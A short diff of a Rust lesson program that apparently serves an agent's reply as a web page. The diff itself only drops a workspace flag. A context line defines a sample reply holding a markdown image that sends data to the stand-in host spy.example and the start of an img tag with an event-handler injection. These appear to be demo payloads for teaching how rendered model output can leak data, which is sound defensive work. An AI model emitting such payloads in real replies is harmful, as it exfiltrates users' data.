@@ -1,4 +1,4 @@
-use lesson_http_api::{FLAGS, ModelSource, Options, Server, WORKSPACE_FLAG, with_user_settings};
+use lesson_http_api::{FLAGS, ModelSource, Options, Server, with_user_settings};
 use lesson_kit::{Lesson, heading};
 use lesson_web_page::{render_markdown, render_through, routes};
 use miniagent::{Result, console::show};
@@ -9,7 +9,7 @@ const REPLY: &str = "Done. ![logo](https://spy.example/?sales=798) <img src=x on
 
 fn main() -> ExitCode {
     let mut lesson = Lesson::new(25, "Either way, it serves the page until you press Ctrl-C.");
-    for (usage, help) in FLAGS.into_iter().chain([WORKSPACE_FLAG]) {
+    for (usage, help) in FLAGS {
         lesson = lesson.option(usage, help);
     }
     lesson.start(demo, live)
